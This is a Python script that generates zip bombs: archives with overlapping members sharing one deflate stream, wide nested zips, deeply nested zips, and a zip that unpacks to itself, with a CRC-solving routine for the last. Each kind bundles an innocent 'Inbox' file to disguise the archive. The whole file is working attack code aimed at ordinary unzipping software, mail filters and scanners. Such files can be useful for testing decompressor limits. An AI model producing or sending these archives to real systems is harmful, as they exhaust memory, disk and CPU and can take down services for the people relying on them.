"""Writes a hostile zip to standard output. Each kind takes the file Inbox along as an honest member.

    overlapping COUNT MIB     members that share one stream of that many MiB
    nested WIDTH DEPTH MIB    WIDTH copies at each of DEPTH levels, around a file of that many MiB
    deep LEVELS               one zip in another
    itself                    a zip that unpacks to itself
"""
import struct
import sys
import zlib


def deflated(data, flush=zlib.Z_FINISH):
    packer = zlib.compressobj(9, wbits=-15)
    return packer.compress(data) + packer.flush(flush)


def fields(name, crc, packed_size, size):
    return struct.pack("<5H3I2H", 20, 0, 8, 0, 33, crc, packed_size, size, len(name), 0)


def local(name, *sums):
    return b"PK\3\4" + fields(name, *sums) + name


def directory(entries, at):
    records = b"".join(b"PK\1\2\x14\0" + fields(name, *sums) + bytes(10) + struct.pack("<I", offset) + name
                       for name, sums, offset in entries)
    return records + b"PK\5\6" + struct.pack("<4H2IH", 0, 0, len(entries), len(entries), len(records), at, 0)


def packed(data):
    return deflated(data), zlib.crc32(data), len(data)


def filler(mebibytes):
    part, crc = b"a" * 2**20, 0
    for _ in range(mebibytes):
        crc = zlib.crc32(part, crc)
    return deflated(part, zlib.Z_FULL_FLUSH) * mebibytes + deflated(b""), crc, mebibytes * 2**20


def archive(members, more_names_of_first=0):
    body, entries = b"", []
    for name, (stream, crc, size) in members:
        entries.append((name, (crc, len(stream), size), len(body)))
        body += local(name, crc, len(stream), size) + stream
    entries += [(b"%d" % i, *entries[0][1:]) for i in range(more_names_of_first)]
    return body + directory(entries, len(body))


def with_inbox(members, **options):
    with open("Inbox", "rb") as file:
        inbox = (b"Inbox", packed(file.read()))
    return archive(members + [inbox, (b"honest.zip", packed(archive([inbox])))], **options)


def overlapping(count, mebibytes):
    return with_inbox([(b"filler", filler(mebibytes))], more_names_of_first=count - 1)


def nested(width, depth, mebibytes):
    members = [(b"filler", filler(mebibytes))]
    for _ in range(depth):
        inner = packed(archive(members))
        members = [(b"%d.zip" % i, inner) for i in range(width)]
    return with_inbox(members)


def deep(levels):
    inner = archive([(b"end", packed(b"The end"))])
    for _ in range(levels - 2):
        inner = archive([(b"z", packed(inner))])
    return with_inbox([(b"z", packed(inner))])


UNIT = 20  # bytes in each of the two instructions below


def literal(length):
    """The next bytes are output as they are."""
    return b"\0\0\0\xff\xff" * 3 + struct.pack("<BHH", 0, length, length ^ 0xFFFF)


def repeat(length, is_last=False):
    """The last bytes are output again. For lengths from 35 to 114."""
    def split(value, plain_bits):
        extra = value.bit_length() - plain_bits
        return (extra << plain_bits - 1) + (value >> extra), format(value % 2**extra, f"0{extra}b")[::-1]

    (size, size_bits), (distance, distance_bits) = split(length - 3, 3), split(length - 1, 2)
    bits = f"010{size + 1:07b}{size_bits}{distance:05b}{distance_bits}0000000"
    for empty_blocks in range(20):
        padded = bits + "0100000000" * empty_blocks + ("100" if is_last else "000")
        if 8 * (UNIT - 5) < len(padded) <= 8 * (UNIT - 4):
            return int(padded[::-1], 2).to_bytes(UNIT - 4, "little") + b"\0\0\xff\xff"
    raise ValueError(length)


def self_holding(crc, packed_size=0, size=0):
    head = local(b"z", crc, packed_size, size)
    tail = directory([(b"z", (crc, packed_size, size), 0)], len(head) + packed_size)
    l0, l1, l4, r4 = literal(0), literal(UNIT), literal(4 * UNIT), repeat(4 * UNIT)
    lh, rh = literal(len(head) + UNIT), repeat(len(head) + UNIT)
    lt, rt = literal(len(tail) + UNIT), repeat(len(tail) + UNIT, True)
    stream = b"".join([lh, head, lh, rh, l1, rh, l1, l1, l4, rh, l1, l1, l4, r4, l4, r4, l4, r4, l4, r4,
                       l4, r4, l0, l0, lt, r4, l0, l0, lt, rt, tail, rt])
    return head + stream + tail if size else self_holding(crc, len(stream), len(head + stream + tail))


def itself():
    # It must hold its own CRC, which is a linear equation over bits.
    def error(crc):
        return zlib.crc32(self_holding(crc)) ^ crc

    basis = []
    for change, crc in [(error(1 << bit) ^ error(0), 1 << bit) for bit in range(32)] + [(error(0), 0)]:
        for known, its_crc in basis:
            if change ^ known < change:
                change, crc = change ^ known, crc ^ its_crc
        basis.append((change, crc))
    return with_inbox([(b"z", packed(self_holding(crc)))])


kinds = {kind.__name__: kind for kind in (overlapping, nested, deep, itself)}
sys.stdout.buffer.write(kinds[sys.argv[1]](*map(int, sys.argv[2:])))
